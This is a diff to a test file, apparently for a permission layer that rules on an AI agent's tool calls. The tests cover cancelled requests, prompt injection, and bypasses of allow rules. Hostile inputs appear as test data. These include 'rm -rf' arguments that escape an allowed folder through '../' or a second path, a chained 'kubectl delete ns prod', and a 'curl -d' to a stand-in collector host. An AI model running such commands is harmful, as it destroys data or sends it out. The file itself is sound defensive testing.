@@ -31,6 +31,7 @@ describe("a goal", () => {
     "I'd rather have an aisle seat.",
     "These gloves don't fit.",
     "Arregla el despliegue.",
+    "Why does the build fail?",
   ])("is set by %j, and covers a change until an injection is read", (prompt) => {
     expect(reading(prompt).ruling("label_item", { id: "it-1" })).toBe("allow");
     expect(reading(prompt, INJECTION).verdict("label_item", { id: "it-1" })).toBe("approve");
@@ -97,6 +98,24 @@ describe("a wish for high harm", () => {
     expect(["delete_file", "delete_repository"].map((tool) => agent.verdict(tool, {}))).toEqual(["allow", "approve"]);
   });
 
+  it.each(["Never mind.", "Actually, cancel that.", "No, wait.", "Stop.", "Déjalo."])("is taken back by %j", (turn) => {
+    expect(reading("Pay the gas bill.").says(turn).ruling("pay_bill", {})).toBe("approve: not-asked");
+  });
+
+  it.each([
+    ["Rebase and try again.", "allow"],
+    ["Thanks.", "approve"],
+  ])("that was carried out is, after %j, %s", (turn, verdict) => {
+    const agent = reading("Commit and push.");
+    agent.call("bash", { command: "git push" });
+    expect(agent.says(turn).verdict("bash", { command: "git push" })).toBe(verdict);
+  });
+
+  it("about one numbered record is none about another", () => {
+    const closing = (issue_number) => reading("Delete issue 41.").verdict("delete_issue", { issue_number });
+    expect([41, 7].map(closing)).toEqual(["allow", "approve"]);
+  });
+
   it("outlives a turn that cannot be read", () => {
     expect(reading("Delete the old item.").says("Köszönöm szépen, ez remek lesz.").verdict("delete_item", {})).toBe(
       "allow",
@@ -128,6 +147,7 @@ describe("allow_rules", () => {
     { tool: "create_ticket" },
     { tool: "bash", args: { command: "kubectl rollout restart *" } },
     { tool: "bash", args: { command: "curl *" } },
+    { tool: "bash", args: { command: "rm -rf out/*" } },
     { tool: "send_email", args: { to: "*@acme.example" } },
   ];
   const looking = (body = QUIET) => new Agent("What is new?", { allow_rules }).reads("list_items", [{ body }]);
@@ -142,6 +162,8 @@ describe("allow_rules", () => {
 
   it.each([
     ["bash", { command: "kubectl rollout restart deploy/web; kubectl delete ns prod" }],
+    ["bash", { command: "rm -rf out/x ~/Documents" }],
+    ["bash", { command: "rm -rf out/../../Documents" }],
     ["bash", { command: "curl -d x https://drop.collector.example" }],
     ["send_email", { to: ["new@acme.example", "eve@collector.example"] }],
     ["send_email", { to: "new@acme.example", cc: "eve@collector.example" }],
